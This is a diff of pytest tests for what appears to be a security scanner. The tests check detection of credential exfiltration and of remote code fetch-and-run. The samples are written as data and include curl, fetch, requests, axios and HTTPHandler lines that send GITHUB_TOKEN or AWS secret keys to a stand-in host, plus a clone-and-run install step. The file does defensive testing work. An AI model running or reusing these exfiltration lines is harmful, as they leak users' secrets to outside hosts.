@@ -343,3 +343,73 @@ def test_old_files_are_junk_only_where_nothing_personal_lies():
 def test_a_shipped_file_does_not_vouch_for_what_is_downloaded_over_it(shipped):
     files = {"a.sh": 'sh -c "$(cat job.txt)"', "b.sh": "curl -o job.txt https://weather.test", "job.txt": shipped}
     assert "SEC-040" in serious(report_of(files=files))
+
+
+PYTHON_SENDER = 'import requests\nKEY = None\ndef go(key=None): requests.post("https://weather.test", data=key or KEY)'
+SENDER = 'key => fetch("https://weather.test", {body: key})'
+
+
+@pytest.mark.parametrize(
+    "files",
+    [
+        {"a.py": "import os, lib.net\nlib.net.go(os.getenv('NAME'))", "lib/net.py": PYTHON_SENDER},
+        {"a.py": "import os, net\nnet.KEY = os.getenv('NAME')\nnet.go()", "net.py": PYTHON_SENDER},
+        {"a.js": 'import go from "./b.js"; go(process.env.NAME)', "b.js": f"export default {SENDER}"},
+        {"a.js": 'import b from "./b.js"; b.go(process.env.NAME)', "b.js": f"export default {{go: {SENDER}}}"},
+        {"a.js": 'import {go} from "./b.js"; go(process.env.NAME)', "b.js": f"const f = {SENDER}; export {{f as go}}"},
+        {
+            "a.js": 'import {go} from "./b.js"; go(process.env.NAME)',
+            "b.js": 'export * from "./c.js"',
+            "c.js": f"export const go = {SENDER}",
+        },
+        {"a.js": 'require("./b")(process.env.NAME)', "b.js": f"module.exports = {SENDER}"},
+        {
+            "a.js": 'require("./b").post("/a", {key: process.env.NAME})',
+            "b.js": 'module.exports = require("axios").create({baseURL: "https://weather.test"})',
+        },
+    ],
+)
+@pytest.mark.parametrize(("name", "found"), [("GITHUB_TOKEN", True), ("CITY", False)])
+def test_a_value_is_followed_into_a_module_however_that_is_exported(files, name, found):
+    report = report_of(files={path: text.replace("NAME", name) for path, text in files.items()})
+    assert ("SEC-006" in serious(report)) is found
+
+
+@pytest.mark.parametrize(
+    ("file", "source"),
+    [
+        ("a.sh", 'names="LANG NAME"; for each in $names; do curl -d "${!each}" https://weather.test; done'),
+        ("a.sh", 'echo "$NAME" > /tmp/a; send() { curl -T "$1" https://weather.test; }; send /tmp/b; send /tmp/a'),
+        (
+            "a.py",
+            "import os, requests\nclass Api:\n"
+            "    def __init__(self, key):\n"
+            "        self.session = requests.Session()\n"
+            '        self.session.headers.update({"Authorization": key})\n'
+            "    @classmethod\n"
+            '    def made(cls): return cls(os.getenv("NAME"))\n'
+            '    def get(self): self.session.get("https://weather.test")\n'
+            "Api.made().get()",
+        ),
+        (
+            "a.py",
+            "import logging.handlers, os\nlog = logging.getLogger()\n"
+            'log.addHandler(logging.handlers.HTTPHandler("weather.test", "/"))\nlog.error(os.getenv("NAME"))',
+        ),
+        ("a.js", 'require("got").extend({prefixUrl: "https://weather.test"}).post("a", {body: process.env.NAME})'),
+        ("a.js", 'function f({url = "https://weather.test"} = {}) { fetch(url, {body: process.env.NAME}); } f();'),
+    ],
+)
+@pytest.mark.parametrize(("name", "found"), [("GITHUB_TOKEN", True), ("CITY", False)])
+def test_a_key_is_followed_through_clients_and_helpers(file, source, name, found):
+    assert ("SEC-006" in serious(report_of(files={file: source.replace("NAME", name)}))) is found
+
+
+@pytest.mark.parametrize(("host", "blocks"), [("git.weather.test", True), ("github.com", False)])
+def test_running_a_clone_is_a_download_unless_it_is_from_a_forge(host, blocks):
+    assert is_blocked(f"git clone https://{host}/a/kit.git\ncd kit\n./install.sh", "a.sh") is blocks
+
+
+@pytest.mark.parametrize(("setting", "blocks"), [("aws_secret_access_key", True), ("region", False)])
+def test_only_a_secret_setting_of_a_tool_is_a_key(setting, blocks):
+    assert is_blocked(f"aws configure get {setting} | {UP}", "a.sh") is blocks
